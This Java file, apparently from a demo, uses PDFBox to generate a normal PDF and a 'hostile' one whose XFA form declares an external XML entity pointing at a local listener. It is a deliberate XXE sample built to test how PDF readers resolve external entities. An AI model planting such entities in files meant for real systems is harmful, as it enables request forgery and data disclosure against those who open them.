// SPDX-License-Identifier: MIT

import java.io.ByteArrayInputStream;
import java.io.File;
import java.io.IOException;
import java.nio.charset.StandardCharsets;
import org.apache.pdfbox.pdmodel.PDDocument;
import org.apache.pdfbox.pdmodel.PDPage;
import org.apache.pdfbox.pdmodel.PDPageContentStream;
import org.apache.pdfbox.pdmodel.common.PDRectangle;
import org.apache.pdfbox.pdmodel.common.PDStream;
import org.apache.pdfbox.pdmodel.font.PDFont;
import org.apache.pdfbox.pdmodel.font.PDType0Font;
import org.apache.pdfbox.pdmodel.interactive.form.PDAcroForm;
import org.apache.pdfbox.pdmodel.interactive.form.PDXFAResource;

/** Writes normal.pdf and hostile.pdf, which differ only in the entity of their form. */
public final class MakeSamples {
    private static final String FONT = "/usr/share/fonts/truetype/dejavu/DejaVuSans.ttf";
    // demo.py listens here.
    private static final String SERVER = "http://127.0.0.1:8642/entity";
    private static final String FORM = """
            <?xml version="1.0"?>
            <!DOCTYPE xdp:xdp [<!ENTITY note %s>]>
            <xdp:xdp xmlns:xdp="http://ns.adobe.com/xdp/">
              <template xmlns="http://www.xfa.org/schema/xfa-template/3.3/">
                <subform name="order">
                  <field name="Customer"><value><text>Ada</text></value></field>
                  <field name="Note"><value><text>&note;</text></value></field>
                </subform>
              </template>
            </xdp:xdp>
            """;

    private MakeSamples() {
    }

    public static void main(String[] args) throws IOException {
        if (args.length != 1) {
            System.err.println("usage: MakeSamples DIRECTORY");
            System.exit(2);
        }
        write(new File(args[0], "normal.pdf"), "\"Leave it at the door\"");
        write(new File(args[0], "hostile.pdf"), "SYSTEM \"" + SERVER + "\"");
    }

    private static void write(File file, String entity) throws IOException {
        try (PDDocument document = new PDDocument()) {
            addPage(document);
            byte[] xml = FORM.formatted(entity).getBytes(StandardCharsets.UTF_8);
            PDStream stream = new PDStream(document, new ByteArrayInputStream(xml));
            PDAcroForm form = new PDAcroForm(document);
            form.setXFA(new PDXFAResource(stream.getCOSObject()));
            document.getDocumentCatalog().setAcroForm(form);
            document.save(file);
        }
    }

    private static void addPage(PDDocument document) throws IOException {
        PDPage page = new PDPage(new PDRectangle(420, 240));
        document.addPage(page);
        PDFont font = PDType0Font.load(document, new File(FONT));
        try (PDPageContentStream content = new PDPageContentStream(document, page)) {
            content.beginText();
            content.setLeading(36);
            content.newLineAtOffset(36, 180);
            content.setFont(font, 26);
            content.showText("Order 1843");
            content.setFont(font, 15);
            for (String line : new String[] {"12 brass gears", "400 punched cards", "1 crank"}) {
                content.newLine();
                content.showText(line);
            }
            content.endText();
        }
    }
}
